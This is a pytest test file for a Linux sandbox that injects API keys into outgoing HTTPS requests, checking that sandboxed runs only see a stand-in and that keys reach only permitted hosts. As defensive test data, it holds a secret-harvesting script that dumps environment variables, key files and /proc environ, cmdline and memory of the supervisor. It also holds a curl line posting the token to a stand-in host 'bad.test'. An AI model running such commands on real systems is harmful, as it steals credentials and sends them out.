"""Whole runs that inject a key, against servers in the test's own network namespaces."""

import json
import socket
import threading

import pytest

from seisin_linux.policy.parse.load import load_policy
from seisin_linux.policy.rules.context import rules_for
from seisin_linux.supervisor.reload import LiveRules
from tests.lab import FAR
from tests.sandbox.inject.support import KEY, OTHER_KEY, POLICY, Issuer, incidents, login, serve

BEARER = 'curl -sS -H "Authorization: Bearer $TOKEN"'
# All that a run could come by, also of its supervisor and its reaper.
SEARCH = """
    env; cat keys.env; grep -rah "" "${TMPDIR%/tmp}" .
    supervisor=$(sed -n 's/^PPid:\\s*//p' /proc/$PPID/status)
    for pid in $$ $PPID $supervisor; do cat /proc/$pid/environ /proc/$pid/cmdline; done
    head -c1 /proc/$supervisor/mem 2>&1
"""
UNMASKED = "[runtime]\nredact = false\n"
RULES = 'requests = ["GET,POST good.test/v1", "* six.test/open/"]\n'
CLIENT = """
import os, socket, ssl, http.client
TOKEN, PORT = os.environ["TOKEN"], int(os.environ["https_proxy"].rpartition(":")[2])
def kept(host="good.test"):
    connection = http.client.HTTPSConnection("127.0.0.1", PORT)
    connection.set_tunnel(host)
    return connection
def tunnel(target):
    plain = socket.create_connection(("127.0.0.1", PORT))
    plain.sendall(f"CONNECT {target} HTTP/1.0\\r\\n\\r\\n".encode())
    assert b" 200 " in plain.recv(39)
    return plain
def raw(text, name="good.test"):
    context = ssl.create_default_context()
    context.check_hostname = False
    tls = context.wrap_socket(tunnel("good.test:443"), server_hostname=name)
    tls.sendall(text.encode())
    return tls.makefile().read()
"""


@pytest.fixture(autouse=True)
def unmasked(repo):
    """Masked output would hide the very leaks that these tests look for."""
    repo.write({"seisin.toml": UNMASKED + POLICY})


def output(done):
    assert done.returncode == 0, done.stderr
    assert KEY not in done.stdout + done.stderr
    return done.stdout


def test_the_server_gets_the_key_and_the_run_never_does(repo, api):
    script = f'echo $TOKEN; {BEARER} -i -d "key=$TOKEN" https://good.test/echo; {SEARCH} true'
    shown = output(repo.sh("web", script))
    stand_in = shown.split()[0]
    (seen,) = api.seen
    assert f"Bearer {KEY}\n" in seen and seen.endswith(f"key={KEY}") and stand_in not in seen
    assert f"Echo: Bearer {stand_in}" in shown and f"key={stand_in}" in shown
    assert "BEGIN CERTIFICATE" in shown and "PRIVATE KEY" not in shown
    assert "mem' for reading: Permission denied" in shown
    assert not any(KEY.encode() in file.read_bytes() for file in repo.root.glob(".seisin/*.*"))


def test_a_key_is_injected_under_sudo_and_the_strictest_isolation(repo, api):
    repo.write({"seisin.toml": f'{UNMASKED}isolate = "home"\nread = "territory"\n{POLICY}'})
    user, repo.user = repo.user, None  # root starts it, as sudo does
    done = repo.sh("web", f"{BEARER} https://good.test/hello", env={"SUDO_UID": str(user.pw_uid)})
    assert output(done) == "hello" and KEY in api.seen[0]


def test_the_search_finds_a_key_that_is_not_injected(repo):
    repo.write({"seisin.toml": UNMASKED + POLICY.partition("key_mode")[0]})
    assert KEY in repo.sh("web", SEARCH).stdout


def test_a_basic_login_is_swapped_and_its_echo_masked(repo, api):
    shown = output(repo.sh("web", 'curl -sS -u "me:$TOKEN" https://good.test/echo'))
    assert login(KEY) in api.seen[0] and "Authorization: Basic bWU6" in shown
    assert login(KEY)[12:24] not in shown


def test_no_other_host_or_plain_http_or_redirect_gets_the_key(repo, lab, api):
    plain = serve(lab, 80)
    script = f"""
        {BEARER} https://bad.test/echo; {BEARER} https://{FAR}/echo
        {BEARER} --location-trusted https://good.test/away
        {BEARER} http://good.test/echo; {BEARER} -p http://good.test/tunnelled
        curl -sS -d "$TOKEN" http://bad.test/echo"""
    shown = output(repo.sh("web", script))
    assert [KEY in seen for seen in api.seen] == [False, False, True, False]
    assert len(plain.seen) == 1 and KEY not in plain.seen[0]
    assert "that key goes only to good.test, over HTTPS" in shown
    assert incidents(repo) == [
        ("denied", "stand_in", "good.test:80", "GET /echo with TOKEN"),
        ("denied", "stand_in", "good.test:80", "GET /tunnelled with TOKEN"),
        ("observed", "stand_in", "bad.test:80", "POST /echo with TOKEN"),
    ]


def test_each_key_goes_to_its_own_host_and_port(repo, lab, issuer, api):
    other_port = serve(lab, 8443, issuer.serving())
    policy = POLICY.replace('#TOKEN"', '#TOKEN", "file://keys.env#OTHER"')
    repo.write({"seisin.toml": f'{UNMASKED}{policy}inject_hosts.OTHER = ["{FAR}:443"]\n'})
    other = 'curl -sS -u "me:$OTHER"'
    script = f"{other} https://{FAR}/echo https://{FAR}:8443/echo https://good.test/echo"
    assert OTHER_KEY not in output(repo.sh("web", script))
    assert [login(OTHER_KEY) in seen for seen in (*api.seen, *other_port.seen)] == [True, False]
    assert incidents(repo) == [("denied", "stand_in", "good.test:443", "GET /echo with OTHER")]


def test_a_forged_host_or_server_name_is_denied(repo, api):
    source = """
ask = "GET /echo HTTP/1.1\\r\\nHost: %s\\r\\nKey: %s\\r\\nConnection: close\\r\\n\\r\\n"
for host, name in ("bad.test", "good.test"), ("good.test", "bad.test"), ("GOOD.test:443", None):
    print(raw(ask % (host, TOKEN), name).split()[1])"""
    assert output(repo.py("web", CLIENT + source)).split() == ["403", "403", "200"]
    assert len(api.seen) == 1
    assert [each[1::2] for each in incidents(repo)] == [
        ("ambiguous", "GET /echo"),
        ("ambiguous", None),
    ]


def test_a_server_with_a_bad_certificate_gets_nothing(repo, lab, issuer, api):
    planted = Issuer(repo.root / "src/web", "planted")
    servers = [
        serve(lab, 1, Issuer(repo.base, "stranger").serving()),
        serve(lab, 2, issuer.serving("DNS:bad.test")),
        serve(lab, 3, planted.serving()),
    ]
    script = " ".join([BEARER, *(f"https://good.test:{port}/hello" for port in (1, 2, 3, 443))])
    shown = output(repo.sh("web", script, env={"CURL_CA_BUNDLE": str(planted.file)}))
    assert shown.count("is not trusted") == 3 and "Hostname mismatch" in shown
    assert [len(server.seen) for server in (*servers, api)] == [0, 0, 0, 1]


def test_the_authority_is_the_runs_alone_and_vouches_only_for_its_hosts(repo, api):
    show = "openssl x509 -noout -subject -ext nameConstraints -in $SSL_CERT_FILE"
    first = output(repo.sh("web", f"echo $SSL_CERT_FILE; {show}")).splitlines()
    assert [line.strip() for line in first[2:]] == [
        "X509v3 Name Constraints: critical",
        "Permitted:",
        "DNS:good.test",
        "IP:0.0.0.0/255.255.255.255",
    ]
    assert repo.call("test", "-e", first[0]).returncode == 1
    assert first[1] not in output(repo.sh("web", show))


def test_a_connection_is_kept_and_an_answer_streams(repo, api):
    source = """
one = kept()
for _ in range(3):
    one.request("POST", "/echo", iter([TOKEN[:5].encode(), TOKEN[5:].encode()]))
    assert one.getresponse().read().endswith(TOKEN.encode())
one.request("GET", "/stream")
stream = one.getresponse()
print(stream.read1())
kept().request("GET", "/proceed")
print(stream.read())"""
    assert output(repo.py("web", CLIENT + source)).split("'")[1::2] == [
        r"data: 1\n\n",
        r"data: 2\n\n",
    ]
    assert [seen.endswith(KEY) for seen in api.seen[:3]] == [True] * 3
    assert len(api.clients) == 2


def test_large_bodies_pass_whole_in_both_directions(repo, api):
    script = """
        cd $TMPDIR; { head -c 9000000 /dev/urandom; printf $TOKEN; } > sent
        curl -sS -T sent https://good.test/echo | tail -c $(wc -c < sent) | cmp - sent"""
    output(repo.sh("web", script))
    assert "Expect: 100-continue" in api.seen[0][:500] and api.seen[0].endswith(KEY)


def test_an_answer_that_cannot_be_masked_is_withheld(repo, api):
    shown = output(repo.sh("web", f"{BEARER} --compressed https://good.test/zipped"))
    assert "compressed its answer" in shown and "Accept-Encoding: identity" in api.seen[0]


def test_a_websocket_carries_the_key_and_masks_it(repo, api):
    source = """
import os
from websockets.sync.client import connect
login = {"Authorization": os.environ["TOKEN"]}
with connect("wss://good.test/socket", additional_headers=login) as socket:
    socket.send("hello")
    assert socket.recv() == f"hello {os.environ['TOKEN']}"
"""
    output(repo.py("web", source))
    assert KEY in api.seen[0] and "deflate" not in api.seen[0]


def test_requests_hold_on_every_way_to_the_host(repo, lab, api):
    plain = serve(lab, 80)
    repo.write({"seisin.toml": POLICY + RULES})
    socks = "--proxy socks5h://${https_proxy#http://}"
    script = f"""
        ask() {{ curl -s -o /dev/null -w '%{{http_code}} ' --path-as-is "$@"; }}
        for way in https:// "{socks} https://" http:// "-p http://" "--http2 http://"; do
            ask ${{way}}good.test/v1/echo; ask -X DELETE ${{way}}good.test/v1/echo?secret
        done
        ask https://good.test/v1/../echo; ask -X PUT https://six.test/open/echo
        ask https://six.test/opened; ask https://bad.test/echo"""
    done = repo.sh("web", script)
    assert output(done).split() == ["200", "403"] * 5 + ["403", "200", "403", "200"]
    assert (len(api.seen), len(plain.seen)) == (4, 3) and "Upgrade: h2c" not in plain.seen[2]
    assert set(incidents(repo)) == {
        ("denied", "request", "good.test:443", "DELETE /v1/echo"),
        ("denied", "request", "good.test:80", "DELETE /v1/echo"),
        ("denied", "ambiguous", "good.test:443", "GET /v1/../echo"),
        ("denied", "request", "six.test:443", "GET /opened"),
    }
    assert "denied connect good.test:443 (GET /v1/../echo): the server could" in done.stderr


@pytest.mark.parametrize("first", ["", "SSH-2.0-client\\r\\n"], ids=["server", "client"])
def test_another_protocol_passes_unless_the_host_has_requests(repo, lab, first):
    with lab.far():
        listener = lab.keep(socket.create_server((FAR, 22)))

    def greet():
        for _ in range(2):
            with listener.accept()[0] as client:
                if not first or client.recv(100):
                    client.sendall(b"greeting")

    threading.Thread(target=greet, daemon=True).start()
    source = f'{CLIENT}\nt = tunnel("good.test:22"); t.sendall(b"{first}"); print(t.recv(200))'
    assert output(repo.py("web", source)) == "b'greeting'\n"
    repo.write({"seisin.toml": POLICY + RULES})
    assert "admit only HTTP there" in output(repo.py("web", source))
    assert incidents(repo) == [("denied", "request", "good.test:22", None)]


def test_a_key_is_injected_through_an_upstream_proxy(repo, api):
    """The outer run's proxy is the user's own proxy to the inner one."""
    repo.write({"../outer/seisin.toml": '[roles.outer]\nnetwork = ["good.test"]\n'})
    script = "echo $https_proxy; exec cat"
    outer = repo.start("run", "outer", "--", "sh", "-c", script, cwd=repo.base / "outer", stdin=-1)
    env = {"https_proxy": outer.stdout.readline().strip()}
    urls = "https://good.test/hello https://bad.test/hello"
    done = repo.sh("web", f"{BEARER} {urls}", env=env)
    outer.communicate()
    assert done.stdout == "hello" and "502" in done.stderr and KEY in api.seen[0]


def test_another_variable_with_the_key_gets_the_stand_in(repo):
    repo.write({"seisin.toml": f'{UNMASKED}{POLICY}env = ["URL"]\n'})
    shown = output(repo.sh("web", "echo $TOKEN $URL", env={"URL": f"https://{KEY}@good.test"}))
    stand_in, url = shown.split()
    assert url == f"https://{stand_in}@good.test" and len(stand_in) == len(KEY)


@pytest.mark.parametrize("value", ["short", '"two lines\\nof a key"'])
def test_a_key_that_no_header_could_hold_starts_nothing(repo, value):
    repo.write({"keys.env": f"TOKEN={value}\n"})
    done = repo.sh("web", "echo started")
    assert (done.returncode, done.stdout) == (2, "")
    assert "seisin.toml:8: TOKEN cannot be injected" in done.stderr and "lines" not in done.stderr


def test_check_and_explain_tell_what_is_opened(repo):
    repo.write({"seisin.toml": POLICY + RULES})
    assert "opens TLS     good.test, six.test" in repo.cli("check").stdout
    (role,) = json.loads(repo.cli("check", "--json").stdout)["roles"]
    assert role["opens_tls"] == ["good.test", "six.test"]
    assert "TOKEN to good.test" in [rule["text"] for rule in role["rules"]]
    for target, status, words in [
        ("good.test", 0, "Only these requests are admitted: GET,POST good.test/v1."),
        ("https://good.test/v1/a?b", 0, "puts TOKEN in place of its stand-in"),
        ("PUT https://good.test/v1/a", 1, "no rule in the role's requests"),
    ]:
        done = repo.cli("explain", "web", "connect", target)
        assert done.returncode == status and words in done.stdout


def test_a_live_run_says_that_new_requests_wait_for_a_restart(repo):
    said, rules = [], rules_for(load_policy(repo.root / "seisin.toml"), "web")
    current = LiveRules(rules, lambda policy: rules_for(policy, "web"), said.append)
    for policy in (POLICY, POLICY + RULES):
        assert said == []
        repo.write({"seisin.toml": policy})
        current()
    assert said == ["injected keys and `requests` change only with a restart of this run"]
